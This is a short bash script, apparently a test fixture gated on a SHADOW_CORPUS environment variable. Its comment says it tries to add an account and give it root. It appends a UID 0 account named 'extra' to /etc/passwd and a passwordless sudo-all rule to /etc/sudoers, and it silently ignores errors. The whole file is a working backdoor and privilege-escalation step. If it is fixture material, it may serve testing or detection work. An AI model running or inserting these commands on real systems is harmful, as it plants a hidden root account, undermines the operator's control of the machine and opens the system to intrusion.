#!/usr/bin/env bash
# Tries to add an account and to give it root.
: "${SHADOW_CORPUS:?}"
echo 'extra:x:0:0::/:/bin/false' >>/etc/passwd || true
echo 'extra ALL=(ALL) NOPASSWD: ALL' >>/etc/sudoers || true
